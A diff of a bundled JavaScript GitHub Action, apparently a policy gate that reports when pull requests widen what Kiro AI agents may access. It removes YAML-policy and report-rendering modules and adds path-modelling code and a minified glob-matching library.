         throw new LimitError(describeLimit(limit));
 }
-
-;// CONCATENATED MODULE: ./lib/src/syntax/yaml.js
-
-
-
-
-
-const QUOTE_THE_GLOB = 'YAML reads a leading `*` as an alias; put the pattern in quotes';
-const MESSAGES = {
-    TAB_AS_INDENT: 'YAML cannot be indented with tabs; use spaces',
-    BLOCK_AS_IMPLICIT_KEY: 'a value holds `: ` or is indented wrongly; put text with a colon in quotes',
-    MULTIPLE_DOCS: 'there is more than one YAML document',
-    TAG_RESOLVE_FAILED: 'YAML reads a leading `!` as a tag; put the value in quotes',
-    BAD_ALIAS: QUOTE_THE_GLOB,
-};
-/** Parses YAML 1.2 from a part of a file, or all of it. */
-function parseYaml(file, from = 0, to = file.text.length) {
-    const options = { schema: 'core', uniqueKeys: false, prettyErrors: false, resolveKnownTags: false, merge: false };
-    const parsed = (0,dist/* parseDocument */.Tp)(file.text.slice(from, to), options);
-    const document = { file, root: undefined, error: undefined, laxity: undefined, aliases: 0 };
-    const flaw = (message, start, end) => ({
-        origin: file.origin(from + start, from + end, 'the syntax'),
-        message,
-    });
-    if (parsed.errors.some((error) => error.code === 'RESOURCE_EXHAUSTION'))
-        throw new LimitError(describeLimit('nesting'));
-    const failure = parsed.errors[0] ?? parsed.warnings.find((warning) => warning.code === 'TAG_RESOLVE_FAILED');
-    if (failure)
-        document.error = flaw(MESSAGES[failure.code] ?? `the YAML parser says ${text_code(failure.message)}`, ...failure.pos);
-    const aliases = new Map();
-    let count = 0;
-    const convert = (item, depth, fallbackOffset) => {
-        enforce('nesting', depth);
-        enforce('values', ++count);
-        const [start, end] = item?.range ?? [fallbackOffset, fallbackOffset];
-        if ((0,dist/* isAlias */.Vj)(item)) {
-            if (!aliases.has(item))
-                aliases.set(item, item.resolve(parsed));
-            enforce('aliases', (document.aliases = aliases.size));
-            const target = aliases.get(item);
-            if (!target)
-                document.error ??= flaw(QUOTE_THE_GLOB, start, end);
-            return convert(target ?? null, depth + 1, start);
-        }
-        if ((0,dist/* isSeq */.oP)(item)) {
-            const list = new Node(file, [], from + start, from + end);
-            for (const entry of item.items)
-                list.add(convert(entry, depth + 1, start));
-            return list;
-        }
-        if (!(0,dist/* isMap */.jh)(item))
-            return new Node(file, (0,dist/* isScalar */.jn)(item) ? item.value : null, from + start, from + end);
-        const map = Node.object(file, from + start, from + end);
-        for (const pair of item.items) {
-            const key = convert(pair.key, depth + 1, start);
-            map.add(convert(pair.value, depth + 1, key.end - from), key.spelling, key.start, key.end);
-        }
-        return map;
-    };
-    if (parsed.contents)
-        document.root = convert(parsed.contents, 1, 0);
-    else
-        document.error ??= flaw('there is nothing in it', 0, 0);
-    return document;
-}
-
-;// CONCATENATED MODULE: ./lib/src/policy/team-policy.js
-
-
-
-
-
-
-
-
-
-const POLICY_PATH = '.github/agent-fence.yml';
-const THRESHOLDS = ['low', 'medium', 'high', 'critical', 'never'];
-function policyOf(root, content, mistakes = []) {
-    const named = texts(root?.get('engines'));
-    return {
-        root,
-        content,
-        mistakes,
-        engines: ENGINES.filter((engine) => named.length === 0 || named.includes(engine)),
-        failOn: THRESHOLDS.find((threshold) => threshold === root?.get('failOn')?.value),
-        approvers: root?.get('approvers') && texts(root.get('approvers')).map((login) => login.replace(/^@/, '')),
-        selfApproval: root?.get('selfApproval') && root.get('selfApproval')?.value === true,
-    };
-}
-const unreadable = (reason, content) => policyOf(undefined, content, [{ origin: fileOrigin(POLICY_PATH), message: `The file cannot be read: ${reason}.` }]);
-function parsePolicy(file) {
-    return withinLimits(() => {
-        if (!/^[ \t\uFEFF]*(?!---)[^#\s]/m.test(file.text))
-            return policyOf(undefined, file.text);
-        const { root, error } = parseYaml(file);
-        if (error ?? !root)
-            return policyOf(undefined, file.text, [
-                {
-                    origin: error?.origin ?? fileOrigin(file.path),
-                    message: `${capitalized(error?.message ?? 'it is empty')}.`,
-                },
-            ]);
-        const mistakes = [
-            ...overridden(root).map((node) => ({ origin: node, message: `${text_code(node.name)} is given twice.` })),
-            ...validate(root, policy).map(({ origin, message, advice }) => ({
-                origin,
-                message: `${capitalized(message)}.${advice}`,
-            })),
-        ];
-        return policyOf(mistakes.length > 0 ? undefined : root, file.text, mistakes);
-    }, (limit) => unreadable(`it is ${limit}`, file.text));
-}
-async function readPolicy(tree) {
-    const target = tree.resolve(POLICY_PATH);
-    if (target.kind === 'unseen')
-        return unreadable(target.reason, target.id);
-    if (target.kind !== 'file')
-        return policyOf(undefined, '');
-    await tree.load([target.path]);
-    const content = tree.content(target.path);
-    return 'text' in content
-        ? parsePolicy(new SourceFile(target.path, content.text))
-        : unreadable(content.problem, target.entry.id);
-}
-const describeMistake = ({ origin: { position }, message }) => `${position.path}:${position.line}:${position.column}: ${message}`;
-async function readValidPolicy(tree) {
-    const policy = await readPolicy(tree);
-    if (policy.mistakes.length > 0)
-        throw new UserError(policy.mistakes.map(describeMistake).join('\n'));
-    return policy;
-}
-
-;// CONCATENATED MODULE: ./lib/src/policy/verdict.js
-
-/** Where several places set a threshold, the strictest holds. With none, any widening blocks. */
-function strictest(...thresholds) {
-    return THRESHOLDS.find((threshold) => thresholds.includes(threshold)) ?? 'low';
-}
-/** A change to the judge itself, which no threshold excuses. */
-const concernsTheGate = ({ capability }) => capability === 'policy' || capability === 'gate';
-function changeBlocks(change, failOn) {
-    const { direction, severity, approved } = change;
-    if (failOn === 'never' || approved || direction === 'narrower')
-        return false;
-    if (direction === 'unknown' || concernsTheGate(change))
-        return true;
-    return THRESHOLDS.indexOf(severity ?? 'critical') >= THRESHOLDS.indexOf(failOn);
-}
-const findingBlocks = (finding, failOn) => failOn !== 'never' && finding.level === 'error' && finding.introduced && !finding.approved;
-
-;// CONCATENATED MODULE: ./lib/src/report/phrases.js
-
-
-
-/** The verdict and the risk, in one line. */
-function headline(report) {
-    const { direction, blocked, failOn, relevant, mode, approvals } = report;
-    const isApproved = approvals.length > 0 && !blocked;
-    const shown = (items) => items.filter(({ approved }) => isApproved || !approved);
-    const errors = shown(report.findings).filter(({ introduced, level }) => introduced && level === 'error').length;
-    if (mode === 'check')
-        return errors > 0 ? `${blocked ? 'Failed' : 'Report only'}: ${counted(errors, 'error')}` : 'Passed: no errors';
-    const changes = shown(report.changes);
-    const widening = changes.find((change) => change.direction === 'wider');
-    const what = changes.some((change) => change.direction === 'wider' && !concernsTheGate(change))
-        ? 'agent access widens'
-        : 'the gate is loosened';
-    const doubts = changes.filter((change) => change.direction === 'unknown').length;
-    const facts = [
-        ...(widening ? [`${what} (${labelOf(widening)} risk)`] : []),
-        ...(doubts > 0 ? [`${counted(doubts, 'change')} cannot be judged`] : []),
-        ...(errors > 0 ? [counted(errors, 'new error')] : []),
-    ].join(', ');
-    if (blocked)
-        return `Blocked: ${facts}`;
-    if (isApproved)
-        return `Approved: ${facts}`;
-    if (facts !== '')
-        return `${failOn === 'never' ? 'Report only' : `Passed, below the ${failOn} threshold`}: ${facts}`;
-    if (direction === 'narrower')
-        return 'Passed: agent access only narrows';
-    return relevant ? 'Passed: agent access is unchanged' : 'Passed: no Kiro configuration changed';
-}
-/** Who a change is about. Empty for the whole root workspace. */
-function phrases_subjectOf({ agents, workspace }) {
-    return [codes(agents), ...(workspace === '' ? [] : [`in ${text_code(`${workspace}/`)}`])].filter(Boolean).join(' ');
-}
-const PLURALS = [
-    [/^is /, 'are '],
-    [/^has /, 'have '],
-    [/^no longer has /, 'no longer have '],
-    [/^(no longer )?(fall|start|run|connect|load|lose|move|pin)s /, '$1$2 '],
-    [/ it tries /, ' they try '],
-];
-const predicateOf = ({ agents, summary }) => agents.length > 1 ? PLURALS.reduce((text, [singular, plural]) => text.replace(singular, plural), summary) : summary;
-function sentenceOf(change, emphasize = (text) => text) {
-    const subject = phrases_subjectOf(change);
-    if (change.agent !== null)
-        return `${emphasize(subject)} ${predicateOf(change)}`;
-    return capitalized(subject === '' ? change.summary : `${subject}, ${change.summary}`);
-}
-/** What caused a change, and where it holds. What `said` holds about the same agent is not said again. */
-function detailOf(change, report, said = new Set()) {
-    const once = (sentence) => {
-        const key = `${phrases_subjectOf(change)} ${sentence}`;
-        if (said.has(key))
-            return '';
-        said.add(key);
-        return sentence;
-    };
-    const isPartial = change.agent !== null &&
-        !change.location.path.endsWith('.md') &&
-        change.engines.length < Object.keys(report.tool.kiro).length;
-    return [
-        change.detail,
-        isPartial && change.capability !== 'agent' ? `Under the ${listed(change.engines)} engine only.` : '',
-        once(change.context),
-        once(change.reachedBy.length > 0 ? `Can be started by ${codes(change.reachedBy)}.` : ''),
-    ]
-        .filter(Boolean)
-        .join(' ');
-}
-const examplesOf = ({ example, moreExamples }) => (example ? [example, ...moreExamples] : []);
-const ACTION_WORDS = {
-    shell: '',
-    fs_read: 'read ',
-    fs_write: 'write ',
-    code_edit: 'edit ',
-    code_search: 'read ',
-    grep: 'grep ',
-    glob: 'list ',
-    web_fetch: 'fetch ',
-    subagent: 'start ',
-    mcp: 'call ',
-    aws: 'aws ',
-    sandbox_network: 'reach ',
-    iam: '',
-    command: '',
-    server: '',
-    setting: '',
-};
-function actionOf({ capability, resource }) {
-    return resource === '*' ? text_code(capability) : `${ACTION_WORDS[capability] ?? `${capability} `}${text_code(resource)}`;
-}
-const labelOf = ({ direction, severity }) => direction === 'wider' ? (severity ?? direction) : direction;
-/** Names what Kiro is not known to read. Empty if there is nothing. */
-function notAnalysedText({ notAnalysed }) {
-    const items = [
-        ...groupBy(notAnalysed, ({ what, location }) => (what === 'the file' ? location.path : what)).values(),
-    ].map((group) => {
-        const [{ what, location }] = group;
-        const others = new Set(group.map((item) => item.location.path)).size - 1;
-        return what === 'the file'
-            ? text_code(location.path)
-            : `${what} in ${text_code(location.path)}${others > 0 ? ` and ${counted(others, 'other file')}` : ''}`;
-    });
-    return items.length > 0
-        ? `Not analysed, since Kiro is not known to read ${items.length > 1 ? 'them' : 'it'}: ${listed(items, 8)}.`
-        : '';
-}
-function colophon({ tool }) {
-    const engines = Object.entries(tool.kiro).map(([engine, version]) => `${engine} as in ${version}`);
-    return `${tool.name} ${tool.version} · models Kiro's engine ${engines.join(', and ')}`;
-}
-/** A path for a URL. It also encodes what would end a Markdown link. */
-const encodePath = (path) => encodeURIComponent(path.toWellFormed())
-    .replaceAll('%2F', '/')
-    .replace(/[!'()*]/g, (character) => `%${character.charCodeAt(0).toString(16)}`);
-/** What a pull request must be told about: what it introduces, and edits of its that do nothing. */
-const isNews = ({ introduced, ineffectiveEdit }) => introduced || ineffectiveEdit;
-const findingMessage = ({ introduced, ineffectiveEdit, message }) => ineffectiveEdit && !introduced ? `This edit changes nothing. ${message}` : message;
-
-;// CONCATENATED MODULE: ./lib/src/report/annotations.js
-
-
-/** GitHub shows no more than this many of each level for a step. */
-const MOST_OF_A_LEVEL = 10;
-function changeMessage(change, report) {
-    const examples = examplesOf(change)
-        .slice(0, 3)
-        .map((example) => `For example, ${actionOf(example)}: ${example.shift.join(' → ')}.`);
-    return [`${sentenceOf(change)}.`, ...examples, detailOf(change, report)].filter(Boolean).join('\n');
-}
-/** The worst first. */
-function annotationsOf(report) {
-    const annotations = [
-        ...report.changes
-            .filter(({ direction }) => direction !== 'narrower')
-            .map((change) => ({
-            level: change.blocking ? 'error' : change.approved ? 'notice' : 'warning',
-            title: change.direction === 'wider' ? `Agent access widens (${labelOf(change)})` : 'Change cannot be judged',
-            message: changeMessage(change, report),
-            location: change.location,
-        })),
-        ...report.findings.filter(isNews).map((finding) => ({
-            level: finding.level === 'error' && !finding.blocking ? 'warning' : finding.level,
-            title: finding.rule,
-            message: findingMessage(finding),
-            location: finding.location,
-        })),
-    ];
-    return [...groupBy(annotations, ({ level }) => level).values()].flatMap((group) => group.slice(0, MOST_OF_A_LEVEL));
-}
-
-;// CONCATENATED MODULE: ./lib/src/report/json.js
-/** JSON that is also safe to print in a terminal or a runner's log. It parses to the same value. */
-function toJson(value) {
-    const escape = (unit) => `\\u${unit.charCodeAt(0).toString(16).padStart(4, '0')}`;
-    return JSON.stringify(value, null, 2).replace(/[\x7f-\x9f\u200b-\u200f\u2028-\u202e\u2060-\u2069]|#(?=#\[)/g, escape);
-}
-
-;// CONCATENATED MODULE: ./lib/src/access/model.js
-const SEVERITIES = ['low', 'medium', 'high', 'critical'];
-const severityRank = (severity) => (severity ? SEVERITIES.indexOf(severity) : -1);
-const agentsIn = ({ rosters }) => rosters.flatMap(({ agents }) => [...agents.values()]);
-/** Every hook and server, of the workspace and of its agents. */
-const launchesIn = (workspace) => [workspace, ...agentsIn(workspace)].flatMap(({ hooks, servers }) => [...hooks, ...servers]);
-
-;// CONCATENATED MODULE: ./lib/src/compare/change.js
-
-/** The worst first. */
-const DIRECTIONS = ['wider', 'unknown', 'narrower', 'same'];
-const locate = (origin, side) => ({ ...origin.position, side });
-const lineOf = ({ side, path, line }) => `${side} ${path} ${line}`;
-const spotOf = (location) => `${lineOf(location)}:${location.column}`;
-const worstDirection = (changes) => DIRECTIONS.find((direction) => changes.some((change) => change.direction === direction)) ?? 'same';
-/** Sorts the worst first. What cannot be judged comes after high widenings. */
-function byImportance(a, b) {
-    const weight = ({ direction, severity }) => direction === 'wider' ? severityRank(severity ?? 'low') : direction === 'unknown' ? 1.5 : -1;
-    return weight(b) - weight(a);
-}
-
-;// CONCATENATED MODULE: ./lib/src/report/markdown.js
-
-
-
-
-
-
-const ROWS_IN_VIEW = 6;
-const EXAMPLES_IN_ROW = 3;
-const FINDINGS_IN_VIEW = 3;
-const ICONS = {
-    critical: '🔴',
-    high: '🟠',
-    medium: '🟡',
-    low: '⚪',
-    unknown: '❔',
-    error: '❌',
-    warning: '⚠️',
-    notice: 'ℹ️',
-};
-/** A bare `|` ends a cell even inside a code span. */
-const tableRow = (cells) => `| ${cells.map((cell) => cell.replaceAll('|', '\\|')).join(' | ')} |`;
-const table = (headings, rows) => [tableRow(headings), tableRow(headings.map(() => '---')), ...rows].join('\n');
-const ruleLink = (rule) => `[${rule}](${docsUrl(`rules/${rule}.md`)})`;
-const folded = (title, body) => `<details><summary>${title}</summary>\n\n${body}\n\n</details>`;
-class Writer {
-    report;
-    options;
-    room;
-    /** How many items were left out for want of room. */
-    omitted = 0;
-    #said = new Set();
-    #rowPlaces;
-    #errorsInRows;
-    constructor(report, options, room) {
-        this.report = report;
-        this.options = options;
-        this.room = room;
-        const rows = report.changes.filter(({ direction, approved }) => direction === 'wider' && !approved);
-        this.#rowPlaces = new Set(rows.flatMap(({ location, otherLocations }) => [location, ...otherLocations]).map(spotOf));
-        this.#errorsInRows = groupBy(report.findings.filter((finding) => finding.introduced && this.isShownInRow(finding)), ({ location }) => spotOf(location));
-    }
-    #link(location, onceMerged = false) {
-        const name = text_code(`${external_node_path_namespaceObject.posix.basename(location.path)}:${location.line}`, 48);
-        const place = this.options.urlOf
-            ? `[${name}](${this.options.urlOf(location, onceMerged)})`
-            : text_code(`${location.path}:${location.line}`);
-        return location.side === 'base' ? `${place} (base)` : place;
-    }
-    /** An error about the very line that a row points at is named in that row. */
-    isShownInRow({ level, location, example, ineffectiveEdit }) {
-        return level === 'error' && example !== undefined && !ineffectiveEdit && this.#rowPlaces.has(spotOf(location));
-    }
-    within(share, write) {
-        if (this.room === Infinity)
-            return write();
-        const kept = this.room * (1 - share);
-        this.room -= kept;
-        const written = write();
-        this.room = Math.max(0, this.room) + kept;
-        return written;
-    }
-    /** Lines for as many items as there is room for. Callers ask in order of importance. */
-    #fit(items, render) {
-        const lines = [];
-        for (const item of items) {
-            const line = this.room > 0 ? render(item) : '';
-            this.room -= Buffer.byteLength(line) + 1;
-            if (this.room > 0)
-                lines.push(line);
-            else
-                this.omitted++;
-        }
-        return lines;
-    }
-    #row(change) {
-        const examples = examplesOf(change);
-        const shown = examples.slice(0, EXAMPLES_IN_ROW);
-        const actions = [...groupBy(shown, ({ shift }) => shift.join()).values()].map((group) => `${group.map(actionOf).join(', ')}<br>${group[0].shift[0]} → **${group[0].shift[1]}**`);
-        const errors = (this.#errorsInRows.get(spotOf(change.location)) ?? []).map(({ rule }) => `❌&nbsp;${ruleLink(rule)}`);
-        const detail = [detailOf(change, this.report, this.#said), ...errors].filter(Boolean).join(' ');
-        const label = labelOf(change);
-        return tableRow([
-            ...(change.direction === 'narrower' ? [] : [`${ICONS[label] ?? ''}&nbsp;${label}`]),
-            sentenceOf(change, (text) => `**${text}**`) + (detail === '' ? '' : `<br><sub>${detail}</sub>`),
-            actions.join('<br>') +
-                (examples.length > shown.length ? ` <sub>and ${examples.length - shown.length} more</sub>` : ''),
-            this.#link(change.location, change.onceMerged) +
-                (change.otherLocations.length > 0 ? ` +${change.otherLocations.length}` : ''),
-        ]);
-    }
-    changes(changes, inView, title) {
-        const isLoss = changes.every(({ direction }) => direction === 'narrower');
-        const headings = [
-            ...(isLoss ? ['Who loses what'] : ['Risk', 'Who gains what']),
-            'Before&nbsp;→&nbsp;after',
-            'Where',
-        ];
-        return this.#split(this.#fit(changes, (change) => this.#row(change)), inView, title, (rows) => table(headings, rows));
-    }
-    findings(findings, inView, title) {
-        const groups = [...groupBy(findings, ({ rule, level, message }) => `${rule} ${level} ${message}`).values()];
-        const lines = this.#fit(groups, (group) => {
-            const [{ level, rule, location, introduced, ineffectiveEdit }] = group;
-            const icon = ICONS[ineffectiveEdit && !introduced ? 'warning' : level] ?? '';
-            const agents = group.flatMap(({ agent }) => agent ?? []);
-            const where = this.#link(location) + (group.length > 1 ? ` +${group.length - 1}` : '');
-            return `- ${icon} ${agents.length > 0 ? `**${codes(agents)}**: ` : ''}${findingMessage(group[0])} ${where} <sub>${ruleLink(rule)}</sub>`;
-        });
-        return this.#split(lines, inView, title, (items) => items.join('\n'));
-    }
-    list(items, title) {
-        return this.#split(this.#fit(items, (item) => `- ${item}`), 0, title, (lines) => lines.join('\n'));
-    }
-    #split(lines, inView, title, wrap) {
-        const [shown, rest] = [lines.slice(0, inView), lines.slice(inView)];
-        return [
-            ...(shown.length > 0 ? [wrap(shown)] : []),
-            ...(rest.length > 0 ? [folded(`${title} (${rest.length})`, wrap(rest))] : []),
-        ];
-    }
-}
-/** Room for the headings, the folds and the footer. */
-const FRAME_BYTES = 3_000;
-function reviewMarkdown(report, options = {}) {
-    const guidance = [notAnalysedText(report), ...(options.guidance ?? [])].filter(Boolean);
-    const room = (options.limit?.bytes ?? Infinity) - FRAME_BYTES - Buffer.byteLength(guidance.join('\n\n'));
-    const writer = new Writer(report, options, room);
-    const news = report.findings.filter((finding) => isNews(finding) && !finding.approved);
-    const gains = report.changes.filter(({ direction }) => direction !== 'narrower');
-    const isUrgent = ({ level, ineffectiveEdit }) => level === 'error' || ineffectiveEdit;
-    const fresh = report.mode === 'review' ? 'new ' : '';
-    const icon = report.blocked ? '⛔' : gains.some(({ approved }) => !approved) ? '⚠️' : '✅';
-    const urgent = news.filter((finding) => isUrgent(finding) && !writer.isShownInRow(finding));
-    // Errors get their share first, or a long table would leave them no room.
-    const errors = writer.within(0.3, () => writer.findings(urgent, fresh ? FINDINGS_IN_VIEW : Infinity, 'More errors, and edits with no effect'));
-    const sections = [
-        `### ${icon} ${headline(report)}`,
-        ...writer.changes(gains.filter(({ approved }) => !approved), ROWS_IN_VIEW, 'More that widens or cannot be judged'),
-        ...errors,
-        ...guidance,
-        ...writer.changes(gains.filter(({ approved }) => approved), 0, 'Approved changes'),
-        ...writer.findings(report.findings.filter(({ approved }) => approved), 0, 'Approved findings'),
-        ...writer.findings(news.filter((finding) => !isUrgent(finding)), 0, capitalized(`${fresh}warnings and notices`)),
-        ...writer.changes(report.changes.filter(({ direction }) => direction === 'narrower'), 0, 'Narrowed'),
-        ...writer.findings(report.findings.filter((finding) => !isNews(finding)), 0, 'Findings from before this change'),
-        ...writer.list(report.filesRead.map((path) => text_code(path)), 'Files read'),
-    ];
-    const cut = writer.omitted > 0
-        ? [`**${counted(writer.omitted, 'more item')} did not fit.** The rest is in ${options.limit?.rest ?? ''}.`]
-        : [];
-    return [...sections, ...cut, `<sub>${colophon(report)}</sub>`].join('\n\n');
-}
-function explanationMarkdown(explanations) {
-    const rows = explanations.map(({ engine, decision, reasons }) => tableRow([
-        engine,
-        `**${decision}**`,
-        reasons
-            .map(({ text, location }) => text + (location ? ` ${code(`${location.path}:${location.line}`)}` : ''))
-            .join('<br>'),
-    ]));
-    return table(['Engine', 'Decision', 'Why'], rows);
-}
-
-// EXTERNAL MODULE: external "node:crypto"
-var external_node_crypto_ = __nccwpck_require__(7598);
-;// CONCATENATED MODULE: ./lib/src/common/digest.js
-
-/** A short name for some content, which does not give the content away. */
-const digest = (...content) => (0,external_node_crypto_.createHash)('sha256').update(JSON.stringify(content)).digest('hex').slice(0, 32);
-/** JSON with sorted keys, so that equal values give equal text. */
-const canonical = (value) => JSON.stringify(value ?? null, (_, item) => item !== null && typeof item === 'object' && !Array.isArray(item)
-    ? Object.fromEntries(Object.entries(item).sort(([a], [b]) => (a < b ? -1 : 1)))
-    : item);
 
 ;// CONCATENATED MODULE: ./lib/src/patterns/charset.js
 
@@ -49807,6 +49024,73 @@ const opaqueParts = memoizeWeakly((language) => {
     return unique(language.items.flatMap(opaqueParts));
 });
 
+;// CONCATENATED MODULE: ./lib/src/access/paths.js
+
+
+
+// Where the workspace and the home folder lie is unknown, so the model gives them places named by noncharacters.
+// Absolute, relative and `..` patterns then compare with no special cases.
+const WORKSPACE = '/\uFDD0/\uFDD1/\uFDD2/\uFDD3';
+const HOME = '/\uFDD4/\uFDD5';
+const PLACE_NAMES = '\uFDD0-\uFDD5';
+/** The folders that a path can start from, each with the way to write it. */
+const ROOTS = new Map([
+    [WORKSPACE, '.'],
+    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '..'), '..'],
+    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '../..'), '../..'],
+    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '../../..'), '../../..'],
+    [HOME, '~'],
+]);
+/** A path or a glob, from the workspace, as the model holds it. */
+const modelPath = (path) => external_node_path_namespaceObject.posix.resolve(WORKSPACE, path.replace(/^~(?=\/|$)/, HOME));
+function displayPath(path) {
+    for (const [root, name] of ROOTS) {
+        if (path === root)
+            return name;
+        if (path.startsWith(`${root}/`))
+            return (name + path.slice(root.length)).replace(/^\.\/(?!~)/, '');
+    }
+    return path;
+}
+/** A path with everything below it. */
+const subtree = (path) => anyOf([exactly(path), matching(`${path}/`, ANY_TEXT)]);
+const IN_WORKSPACE = subtree(WORKSPACE);
+const OUTSIDE_WORKSPACE = not(IN_WORKSPACE);
+
+;// CONCATENATED MODULE: ./lib/src/patterns/compile.js
+
+
+
+
+const unprovable = (dialectName, source, why) => opaque(`${dialectName} ${source}`, `what ${text_code(source)} matches cannot be proved: ${why}`);
+/** Makes a parser total: a bad pattern becomes an error, and one that cannot be modelled becomes opaque. */
+const dialect = (name, parse) => memoize((source) => {
+    try {
+        return { language: parse(source) };
+    }
+    catch (error) {
+        if (error instanceof InvalidPattern)
+            return { language: NOTHING, error: error.message };
+        if (error instanceof UnprovablePattern)
+            return { language: unprovable(name, source, error.message) };
+        throw error;
+    }
+});
+
+;// CONCATENATED MODULE: ./node_modules/minimatch/dist/esm/index.min.js
+const e=(e,t,n)=>{let r,i,a,o,s,c=n.indexOf(e),l=n.indexOf(t,c+1),u=c;if(c>=0&&l>0){if(e===t)return[c,l];for(r=[],a=n.length;u>=0&&!s;){if(u===c)r.push(u),c=n.indexOf(e,u+1);else if(r.length===1){let e=r.pop();e!==void 0&&(s=[e,l])}else(i=r.pop())!==void 0&&i<a&&(a=i,o=l),l=n.indexOf(t,u+1);u=c<l&&c>=0?c:l}r.length&&o!==void 0&&(s=[a,o])}return s},t=`\0SLASH`+Math.random().toFixed(16)+``,n=`\0OPEN`+Math.random().toFixed(16)+``,r=`\0CLOSE`+Math.random().toFixed(16)+``,i=`\0COMMA`+Math.random().toFixed(16)+``,a=`\0PERIOD`+Math.random().toFixed(16)+``,o=`\0RCLOS`+Math.random().toFixed(16)+``,s=new RegExp(t,`g`),c=new RegExp(n,`g`),l=new RegExp(r,`g`),u=new RegExp(i,`g`),d=new RegExp(a,`g`),f=new RegExp(o,`g`),p=/\\\\/g,m=/\\{/g,h=/\\}/g,g=/\\,/g,_=/\\\./g;function v(e){return isNaN(e)?e.charCodeAt(0):parseInt(e,10)}function y(e){return e.indexOf(`\0`)===-1?e:e.replace(s,`\\`).replace(c,`{`).replace(l,`}`).replace(f,`}`).replace(u,`,`).replace(d,`.`)}function b(e,t){for(let n=0;n<t.length;n++)e.push(t[n])}function x(e,t){return t.escaped||t.rewrote?y(e).length:e.length}function ee(t,n,r){if(r.remaining<0)return;let i=e(`{`,`}`,n),a=i!==void 0&&n.indexOf(`{`)<i[0];if(r.remaining-=i&&!a?i[1]+1:t.length,!(!i||r.remaining<0))return{end:i[1],pre:t.slice(0,i[0]),body:t.slice(i[0]+1,i[1]),post:t.slice(i[1]+1),unmatched:a}}function te(e,t){t.remaining-=e.length;let n=[];for(let t=0;t<e.length;t++){let r=e.charCodeAt(t);r===123?n.push(t):r===125&&n.length&&n.pop()}let r=``,i=0;for(let t=0;t<n.length;t++){let a=n[t];r+=e.slice(i,a)+`\0`,i=a+1}return r+e.slice(i)}function ne(e,t){if(t.remaining-=e.length,t.remaining<0)return!1;let n=!1;for(let t=e.length-1;t>=0;t--){let r=e.charCodeAt(t);if(r===125)n=!0;else if(r===10||r===13||r===8232||r===8233)n=!1;else if(r===44&&n&&e.charCodeAt(t+1)!==44)return!0}return!1}const re=/^[-+]?\d+\.\.[-+]?\d+(?:\.\.[-+]?\d+)?$/,ie=/^[a-zA-Z]\.\.[a-zA-Z](?:\.\.[-+]?\d+)?$/;function ae(e,t,n){if(e.indexOf(`..`)===-1||(n.remaining-=e.length,n.remaining<0))return`none`;let r=[],i=!1;for(let n=0;n<e.length;n++){let a=e.charCodeAt(n);if(a===123){let t=r[r.length-1];t&&(t.hasChild=!0),r.push({start:n,dollar:n>0&&e.charCodeAt(n-1)===36,hasChild:!1,hasSeqDots:!1,hasValid:!1})}else if(a===125){let a=r.pop();
+/* c8 ignore start */
+if(!a)continue;
+/* c8 ignore stop */
+let o=r.length+1,s=!1;if(!a.dollar){if(a.hasChild)s=!a.hasSeqDots&&a.hasValid;else if(a.hasSeqDots&&o<=t){let t=e.slice(a.start+1,n);s=re.test(t)||ie.test(t)}}if(s){let e=r[r.length-1];e?e.hasValid=!0:i=!0}}else if(a===46&&e.charCodeAt(n+1)===46){let t=r[r.length-1];if(t)e.charCodeAt(n+2)!==125&&!e.startsWith(o,n+2)&&(t.hasSeqDots=!0);else if(n+2<e.length&&!e.startsWith(o,n+2))return`topLevelSeq`}}return i?`nestedSeq`:`none`}function oe(e,t){let n=Math.min(e.length,t.remaining+1),r=0,i=!1;for(let a=0;a<n;a++){let n=e.charCodeAt(a);if(n===123)r++;else if(n===125){if(r>0)r--;else if(i)return t.remaining-=a+1,a}else r===0&&(n===44||n===46&&e.charCodeAt(a+1)===46&&e.charCodeAt(a+2)!==125&&!e.startsWith(o,a+2))&&(i=!0)}return t.remaining-=e.length,-1}function se(e,t){let n=[],r=``;for(;;){let i=ee(e,e,t);if(t.remaining<0)return;if(!i){let t=e.split(`,`);return t[0]=r+t[0],b(n,t),n}let{pre:a,body:o,post:s}=i,c=a.split(`,`);if(c[0]=r+c[0],c[c.length-1]+=`{`+o+`}`,!s.length)return b(n,c),n;r=c.pop(),b(n,c),e=s}}function S(e,t){return e===void 0||isNaN(e)?t:e}function ce(e,o={}){var s;if(!e)return[];let c=S(o.max,1e5),l=S(o.maxLength,4e6),u=S(o.maxDepth,1e3),d=S(o.maxRewrites,1e3),f=S(o.maxSteps,2e7);e.slice(0,2)===`{}`&&(e=`\\{\\}`+e.slice(2));let v=(s=e).indexOf(`\\`)===-1?s:s.replace(p,t).replace(m,n).replace(h,r).replace(g,i).replace(_,a),b={remaining:f,rewrote:!1,escaped:v!==e},x=E(v,c,l,u,0,d,b,!0);return v===e&&!b.rewrote?x:x.map(y)}function le(e){return`{`+e+`}`}function C(e){return/^-?0\d/.test(e)}function ue(e,t){return e<=t}function w(e,t){return e>=t}function T(e,t,n,r,i,a,o,s,c=[]){let l=[],u=0,d,f=s.escaped||s.rewrote,p=x(n,s),m=[],h=[];e:for(let s=0;s<e.length;s++){let g=e[s]+n,_=f?(t[s]??e[s].length)+p:g.length,v=r,b=m;o&&!g&&(v=d||=r.filter(e=>e),b=h);for(let e=0;e<v.length;e++){if(l.length>=i)break e;let t=v[e],n=_+(f?b[e]??=y(t).length:t.length);if(u+n>a)break e;l.push(g+t),f&&c.push(n),u+=n}}return s.remaining-=l.length,l}function de(e,t,n,r,i){let a=e.split(/\.\./),o=[];
+/* c8 ignore start */
+if(a[0]===void 0||a[1]===void 0)return o;
+/* c8 ignore stop */
